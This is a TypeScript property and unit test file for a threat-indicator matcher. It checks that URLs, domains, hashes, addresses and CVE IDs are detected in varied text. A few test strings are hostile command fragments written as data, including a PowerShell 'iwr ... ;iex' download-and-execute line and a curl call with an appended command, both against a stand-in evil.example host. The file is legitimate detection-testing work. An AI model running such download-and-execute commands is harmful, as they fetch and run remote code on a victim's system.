import fc from "fast-check";
import { expect, test } from "vitest";
import { addressOrder } from "@/lib/model/address";
import { canonicalValue, type IndicatorType } from "./indicator";
import { rangesOf, rangeStarts, termsInText } from "./terms";

const md5 = "5f1c09ab77e24d0c9b3e61a8d2f04c17";
const termsOf = (text: string) => termsInText([text], { hashes: [], addresses: [] });

/** Each range of the indicator that holds a term of the text, as the join finds them. */
function joined(type: IndicatorType, typed: string, text: string) {
  const value = canonicalValue(type, typed);
  if (value === null) throw new Error(`${typed} is no ${type}`);
  const terms = { ...termsOf(text), hash: [], network: [addressOrder(text)] };
  return rangesOf({ type, value }).flatMap(({ field, first, last }) =>
    terms[field]
      .filter((term) => first <= term && term <= last)
      .map((term) => ({ field, first, term })),
  );
}

test.for<[IndicatorType, string, string]>([
  ["url", "https://evil.example/a", "https://evil.example:443/a"],
  ["url", "http://evil.example/a", "HTTP://EVIL.EXAMPLE./A/"],
  ["url", "http://evil.example/a", "http://first.example/x,http://evil.example/a@http://c.example"],
  ["url", "http://evil.example/a.ps1", "iwr http://evil.example/a.ps1;iex"],
  ["url", "http://evil.example/a", "curl http://evil.example/a&calc"],
  ["url", "http://evil.example/a", "[http://evil.example/a]"],
  ["url", "http://evil.example/a(1)", "http://evil.example/a(1)"],
  ["url", "http://evil.example/a", String.raw`{"url":"http:\/\/evil.example\/a"}`],
  ["url", "http://evil.example/a", "url=evil.example/a"],
  ["url", "http://evil.example/Été", "http://evil.example/Été"],
  [
    "url",
    "http://evil.example/a?b=1",
    "https://go.example/?u=http%3A%2F%2Fevil.example%2Fa%3Fb%3D1",
  ],
  ["url", "http://evil.example/a", `${"x".repeat(3_000)}=http://evil.example/a`],
  ["url", "http://evil.example/a", `http://evil.example/a?${"x".repeat(5_000)}`],
  ["domain", "evil.example", "https://go.example/?u=https%3A%2F%2Fevil.example%2F"],
  ["domain", "evil.example", "waiting...evil.example"],
  ["domain", "xn--bcher-kva.example", "www.BÜCHER.example"],
  ["domain", "हिन्दी.example", "http://हिन्दी.example/"],
  ["hash", md5, String.raw`C:\Quarantine\md5_${md5.toUpperCase()}.exe`],
  ["address", "203.0.113.9", "from ::ffff:203.0.113.9"],
  ["address", "2001:db8::9", "src:2001:db8::9"],
  ["address", "2001:db8::9", "to [2001:db8::9]:443"],
  ["cve", "CVE-2026-1002", "Exploit.CVE-2026-1001_CVE-2026-1002"],
])("the %s %s is found (%#)", ([type, value, text]) => {
  expect(joined(type, value, text)).not.toEqual([]);
});

test.for<[IndicatorType, string, string]>([
  ["url", "http://evil.example/a", "http://evil.example:8080/a http://evil.example/ab"],
  ["url", "http://evil.example/a?b=1", "http://evil.example/a?b=1&c=2"],
  ["domain", "evil.example", "evil.example.exe not-evil.example"],
  ["hash", md5, `${md5}00`],
  ["address", "120.0.0.0/8", "Chrome/120.0.0.0"],
  ["address", "::/0", "[Math]::Abs(1) [Convert]::FromBase64String"],
])("the %s %s is not found in %s", ([type, value, text]) => {
  expect(joined(type, value, text)).toEqual([]);
});

test("the last of thousands of names is found, and a name too long for a domain is none", () => {
  const names = Array.from({ length: 3_000 }, (_, index) => `h${index}.example`).join(" ");

  expect(joined("domain", "h2999.example", names)).toHaveLength(1);
  expect(termsOf(`${"漢".repeat(20_000)}.example`).site).toEqual([]);
});

test("whatever the join finds, a record also finds by the starts of its ranges", () => {
  const few = (...parts: string[]) => fc.array(fc.constantFrom(...parts), { maxLength: 3 });
  const labels = few("a.", "a-b.", "ü.").map((parts) => parts.join(""));
  const path = few("/a", "/", "?", "?a=1", "%3F", "é", "x".repeat(275)).map((one) => one.join(""));
  const network = (address: fc.Arbitrary<string>, size: number) =>
    fc
      .tuple(address, fc.nat(size))
      .map(([one, bits]) => ["address", `${one}/${bits}`, one] as const);
  const site = "evil.example";
  const pairs = fc.oneof(
    network(fc.ipV4(), 32),
    network(
      fc.nat(0xffff).map((group) => `2001:db8:${group.toString(16)}::ff01`),
      128,
    ),
    fc.tuple(labels, labels).map(([a, b]) => ["domain", a + site, b + a + site] as const),
    fc
      .tuple(path, fc.constantFrom("", "#top"))
      .map(([a, b]) => ["url", `http://${site}/${a}`, `https://${site}/${a}${b}`] as const),
    fc
      .tuple(few("/a", "/é"), path)
      .map(([a, b]) => ["url", `${site}/p${a.join("")}`, `${site}/p${a.join("")}?${b}`] as const),
  );

  fc.assert(
    fc.property(pairs, ([type, value, text]) => {
      const found = joined(type, value, text);
      expect(found).not.toEqual([]);
      for (const { field, first, term } of found) expect(rangeStarts(field, term)).toContain(first);
    }),
    { seed: 20, numRuns: 1_000 },
  );
});
